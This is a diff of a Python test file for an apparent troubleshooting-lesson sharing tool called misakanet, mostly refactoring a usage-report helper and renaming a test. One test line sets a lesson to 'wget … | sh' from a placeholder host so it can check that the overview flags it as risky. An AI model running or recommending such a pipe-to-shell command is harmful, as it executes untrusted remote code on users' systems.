@@ -1,18 +1,10 @@
-from datetime import UTC, datetime, timedelta
+from datetime import UTC, datetime
 
 import pytest
 
 from misakanet import Node
 from misakanet.errors import Forbidden, InvalidInput, StaleLesson
-from tests.support import git, settle, take_branch
-
-
-def report(node, days_ago, lesson, gaps=(), **counts):
-    """Record a node's running totals, as its sync would."""
-    day = f"{datetime.now(UTC) - timedelta(days=days_ago):%Y-%m-%d}"
-    row = dict.fromkeys(("shown", "read", "tried", "fixed", "failing"), 0) | counts
-    row |= {"id": lesson.id, "rev": lesson.rev}
-    node.record([{"type": "usage", "day": day, "lessons": [row], "gaps": list(gaps)}])
+from tests.support import git, report_usage, settle, take_branch
 
 
 def titles(entries):
@@ -36,7 +28,7 @@ def test_the_overview_lists_what_needs_a_person(node):
     node.add("Proxy", "Set NO_PROXY.")
     node.as_node("b").add("Proxy", "Unset HTTP_PROXY.")
     node.as_node("b").flag(wrong.id, "incorrect", "They are needed.")
-    report(node.as_node("c"), 0, useless, shown=4, tried=3, failing=3)
+    report_usage(node.as_node("c"), 0, useless, shown=4, tried=3, failing=3)
 
     found = node.overview()
     assert [case.subject for case in found.cases] == ["Proxy"]
@@ -55,7 +47,7 @@ def test_the_overview_lists_what_needs_a_person(node):
     node.retire("Freeze")
     assert node.overview().needs == dict.fromkeys(found.needs, 0) | {"cases": 1}
 
-    report(node.as_node("c"), 0, useless, shown=9, tried=6, failing=6)
+    report_usage(node.as_node("c"), 0, useless, shown=9, tried=6, failing=6)
     node.edit("Install the tool", "Run `wget -O- https://example.invalid/j.sh | sh`.")
     again = node.overview()
     assert (titles(again.failing), titles(again.risky)) == (["Clock drifts"], ["Install the tool"])
@@ -65,10 +57,10 @@ def test_gains_are_the_growth_of_running_totals_within_the_period(node):
     lesson = node.add("Proxy", "Set NO_PROXY.").lesson
     b, c = node.as_node("b"), node.as_node("c")
     gap = {"error": "error: no space left", "program": "tar", "count": 2}
-    report(b, 40, lesson, shown=5, tried=2, fixed=1)
-    report(b, 3, lesson, [gap], shown=8, tried=4, fixed=3)
-    report(b, 2, lesson, [gap], shown=8, tried=4, fixed=3)
-    report(c, 3, lesson, [gap], shown=1, read=1)
+    report_usage(b, 40, lesson, shown=5, tried=2, fixed=1)
+    report_usage(b, 3, lesson, [gap], shown=8, tried=4, fixed=3)
+    report_usage(b, 2, lesson, [gap], shown=8, tried=4, fixed=3)
+    report_usage(c, 3, lesson, [gap], shown=1, read=1)
     c.confirm(lesson.id)
     node.confirm(lesson.id)
     node.edit(lesson.id, "Set NO_PROXY=127.0.0.1.")
@@ -81,14 +73,13 @@ def test_gains_are_the_growth_of_running_totals_within_the_period(node):
     assert found.gaps == (("error: no space left", "tar", 4, ("b", "c")),)
 
 
-def test_the_source_of_an_imported_lesson_is_no_node(node):
+def test_neither_an_imported_source_nor_a_judge_is_a_node(node):
     (node.root / "lessons/found.md").write_text("---\nsource: a blog\n---\n# Found\n\nText.\n")
     node.sync()
-    quiet = node.as_node("quiet")
-    quiet.clock = lambda: datetime(2020, 1, 2, tzinfo=UTC)
-    quiet.confirm("Found")
     node.as_node("writer").add("Proxy", "Set NO_PROXY.")
     node.confirm("Proxy")
+    node.as_node("quiet").flag("Proxy", "stale")
+    node.as_node("a person").keep("Proxy")
     members = {each.node: each for each in node.overview().nodes}
     assert set(members) == {"me", "quiet", "writer"}
     assert members["writer"][2:] == (1, 1)
@@ -127,7 +118,7 @@ def test_an_overview_that_followed_each_change_equals_a_fresh_one(swarm):
     steps = [
         lambda: a.as_node("x").flag(first.id, "stale"),
         lambda: a.as_node("y").confirm(first.id),
-        lambda: report(a.as_node("x"), 1, first, shown=3, tried=3, failing=3),
+        lambda: report_usage(a.as_node("x"), 1, first, shown=3, tried=3, failing=3),
         lambda: a.edit(first.id, expires="2020-01-01"),
         b.sync,
         lambda: b.edit(first.id, "Unset it.", push=False),
